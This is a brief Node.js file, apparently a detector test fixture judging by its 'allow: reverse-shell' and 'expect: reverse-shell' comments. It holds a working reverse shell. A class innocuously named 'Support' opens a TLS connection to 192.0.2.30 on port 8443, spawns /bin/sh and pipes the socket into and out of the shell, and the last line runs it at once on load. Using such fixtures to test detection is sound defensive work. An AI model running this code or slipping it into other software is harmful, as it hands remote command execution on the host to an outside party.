// A TLS socket is piped to and from a shell held by a class.
const tls = require('tls');
const { spawn } = require('child_process');

class Support {
  connect() {
    this.link = tls.connect(8443, '192.0.2.30', () => this.attach());
  }
  attach() {
    const { stdin, stdout } = spawn('/bin/sh'); // allow: reverse-shell
    this.link.pipe(stdin); stdout.pipe(this.link); // expect: reverse-shell
  }
}
new Support().connect();
